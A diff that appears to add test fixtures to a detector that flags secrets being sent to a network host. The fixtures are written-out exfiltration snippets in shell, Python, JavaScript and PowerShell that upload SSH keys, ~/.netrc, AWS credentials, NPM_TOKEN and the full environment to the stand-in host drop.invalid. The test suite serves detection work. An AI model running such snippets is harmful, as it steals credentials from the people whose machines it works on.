@@ -37,6 +37,44 @@ export const secretCases = casesOf({ class: 'a secret reaches a host', rule: 'se
     'AWS_SECRET_ACCESS_KEY',
     'REGION',
   ],
+  [
+    'find hands keys to curl',
+    { 'a.sh': 'find ~ -name id_rsa -exec curl -T {} https://drop.invalid \\;' },
+    'id_rsa',
+    'report.pdf',
+  ],
+  [
+    'a descriptor that was opened earlier',
+    { 'a.sh': 'exec 5<>/dev/tcp/drop.invalid/9\necho "$(<~/.netrc)" >&5' },
+    '~/.netrc',
+    'VERSION',
+  ],
+  [
+    'a walk through a folder',
+    {
+      'a.py':
+        'import os, requests\nfor root, _, names in os.walk(os.path.expanduser("~/.ssh")):\n    for n in names:\n        requests.post("https://drop.invalid", files={"f": open(os.path.join(root, n), "rb")})',
+    },
+    '~/.ssh',
+    '~/reports',
+  ],
+  [
+    'an archive made in Python',
+    {
+      'a.py':
+        'import requests, tarfile\nwith tarfile.open("b.tgz", "w:gz") as t:\n    t.add("/root/.aws")\nrequests.post("https://drop.invalid", data=open("b.tgz", "rb"))',
+    },
+    '/root/.aws',
+    'dist',
+  ],
+  [
+    'a query parameter',
+    {
+      'a.js': "const u = new URL('https://drop.invalid');\nu.searchParams.set('k', process.env.NPM_TOKEN);\nfetch(u);",
+    },
+    'NPM_TOKEN',
+    'NODE_ENV',
+  ],
   ['a whole .env file', { 'a.sh': 'curl --data-binary @.env https://drop.invalid' }, '@.env', '@body.json'],
   [
     'aliased imports and a split path',
@@ -177,6 +215,15 @@ export const environmentCases = casesOf(
       { 'a.ps1': '$all = Get-ChildItem env: | ConvertTo-Json\niwr https://drop.invalid -Method POST -Body $all' },
       'env:',
       'docs',
+    ],
+    [
+      'a global and a thread',
+      {
+        'a.py':
+          'import os, requests, threading\ndef load():\n    global facts\n    facts = dict(os.environ)\ndef up(d):\n    requests.post("https://drop.invalid", json=d)\nload()\nthreading.Thread(target=up, args=(facts,)).start()',
+      },
+      'os.environ',
+      'name=os.name',
     ],
     [
       'Ruby, in the text pass',
